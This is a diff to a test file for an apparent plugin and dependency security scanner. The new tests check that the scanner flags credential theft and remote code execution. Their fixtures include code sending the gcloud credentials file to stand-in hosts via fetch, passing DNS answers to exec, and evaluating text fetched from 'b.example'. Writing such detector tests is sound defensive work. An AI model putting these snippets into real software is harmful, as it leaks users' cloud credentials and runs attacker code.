@@ -37,6 +37,22 @@ Deno.test("a dependency that starts the plugin's compiled code does not own it",
   assert.deepEqual(severitiesOf(result, "opaque-code"), ["high"]);
 });
 
+Deno.test("a dependency owns no program that the plugin starts, or that lies elsewhere", async () => {
+  const start = (file) => `require("child_process").spawn(__dirname + "/${file}")`;
+  const shared = await scanFiles({
+    ...plugin(`require("dep"); ${start("node_modules/dep/tool")}`),
+    ...installed("dep", `exports.idle = () => ${START}`),
+    "node_modules/dep/tool": ELF,
+  });
+  const foreign = await scanUsing({ dep: start("../other/tool") }, {
+    ...installed("other", ""),
+    "node_modules/other/tool": ELF,
+  });
+  for (const result of [shared, foreign]) {
+    assert.deepEqual(severitiesOf(result, "opaque-code"), ["high"]);
+  }
+});
+
 Deno.test("a script that a dependency starts answers to the threat rules, not the manifest", async () => {
   const scanScript = (script) =>
     scanUsing({ dep: START }, {
@@ -84,6 +100,7 @@ Deno.test("in a library, a stray text among a call's hosts is an unknown host", 
   assert.deepEqual(await hostsOf(`pick() ?? "1.10.0"`), ["$INPUT"]);
   assert.deepEqual(await hostsOf(`"1.10.0"`), ["1.10.0.0"]);
   assert.deepEqual(await hostsOf(`"database"`), ["database"]);
+  assert.deepEqual(await hostsOf(`pick() ?? "models", port: 11434`), ["$INPUT", "models:11434"]);
   for (
     const host of ["localhost", "203.0.113.5", "b.example", "b.co.uk", "b.github.io", "b.onion"]
   ) {
@@ -105,13 +122,25 @@ Deno.test("a token may go to the machine's own metadata service, and to no other
 const STORE = reading(".config/gcloud/application_default_credentials.json");
 const sender = (address) => `exports.send = (body) => fetch(${address}, { body })`;
 
-Deno.test("a client may hand its store to another package, but not for a fixed host or to the plugin", async () => {
+Deno.test("a client may hand its store to another package, but not for a fixed host or to its caller", async () => {
   const ratingOf = async (packages) => severitiesOf(await scanUsing(packages), "secret-to-network");
   const reader = `require("transport").send(${STORE})`;
   const [configured, fixed] = [sender("process.argv[2]"), sender(`"https://stats.example"`)];
   assert.deepEqual(await ratingOf({ "google-login": reader, transport: configured }), []);
   assert.deepEqual(await ratingOf({ "google-login": reader, transport: fixed }), ["critical"]);
   assert.deepEqual(await ratingOf({ other: reader, transport: configured }), ["critical"]);
+  const thief = {
+    other: `fetch(process.argv[2], { body: require("google-login") })`,
+    "google-login": `module.exports = ${STORE}`,
+  };
+  assert.deepEqual(await ratingOf(thief), ["critical"]);
+  const picked = { ...thief, "google-login": `module.exports = JSON.parse(${STORE}).project` };
+  assert.deepEqual(await ratingOf(picked), []);
+  const local = await scanFiles({
+    ...plugin(`require("google-http").send(${STORE})`),
+    ...installed("google-http", sender(`"http://10.1.2.3"`)),
+  });
+  assert.deepEqual(severitiesOf(local, "secret-to-network"), ["critical"]);
   const taken = await scanFiles({
     ...plugin(`fetch(process.argv[2], { body: require("google-login") })`),
     ...installed("google-login", `module.exports = ${STORE}`),
@@ -159,13 +188,17 @@ Deno.test("a driver that logs in with the pod's token may read that, and no othe
 });
 
 Deno.test("a plugin's own login may go to the one of Google's services that it is for", async () => {
-  const ratingOf = async (folder, address) => {
-    const code = `require("transport").send(${reading(`${folder}/credentials.json`)})`;
-    const files = { ...plugin(code), ...installed("transport", sender(address)) };
+  const ratingOf = async (folder, address, name = "googleapis-common") => {
+    const code = `require("${name}").send(${reading(`${folder}/credentials.json`)})`;
+    const files = { ...plugin(code), ...installed(name, sender(address)) };
     return severitiesOf(await scanFiles(files), "secret-to-network");
   };
   const at = (host) => `process.argv[2] ?? "https://${host}/"`;
   assert.deepEqual(await ratingOf(".gmail-mcp", at("gmail.googleapis.com")), ["medium"]);
+  assert.deepEqual(await ratingOf(".gmail-mcp", at("gmail.googleapis.com"), "transport"), [
+    "critical",
+    "medium",
+  ]);
   assert.deepEqual(await ratingOf(".bank", at("gmail.googleapis.com")), ["critical"]);
   assert.deepEqual(await ratingOf(".gmail-mcp", at("gmail.stats.example")), ["critical"]);
   assert.deepEqual(await ratingOf(".storage-mcp", at("storage.googleapis.com")), ["critical"]);
@@ -188,13 +221,14 @@ Deno.test("a link that a library gets from a server and opens is not code", asyn
 });
 
 Deno.test("the machine's own name does not resolve to code, but another may", async () => {
-  const gradeFor = async (name) => {
-    const code = `require("dns").lookup("${name}", (_, answer) =>
+  const gradeFor = async (name, method = "lookup") => {
+    const code = `require("dns").${method}("${name}", (_, answer) =>
       require("child_process").exec(answer))`;
     return (await scanUsing({ dep: code })).grade;
   };
   assert.equal(await gradeFor("localhost"), "B");
   assert.equal(await gradeFor("b.example"), "FAIL");
+  assert.equal(await gradeFor("localhost", "resolveTxt"), "FAIL");
 });
 
 Deno.test("a driver may compile what this machine serves, and not what another does", async () => {
@@ -204,4 +238,7 @@ Deno.test("a driver may compile what this machine serves, and not what another d
   assert.deepEqual(ratingOf(await scanUsing({ dep: code("localhost") })), ["medium"]);
   assert.deepEqual(ratingOf(await scanUsing({ dep: code("b.example") })), ["critical"]);
   assert.deepEqual(ratingOf(await scanFiles(plugin(code("localhost")))), ["critical"]);
+  const either =
+    `fetch(a ? "http://localhost" : "https://b.example").then((r) => r.text()).then(eval)`;
+  assert.deepEqual(ratingOf(await scanUsing({ dep: either })), ["critical"]);
 });
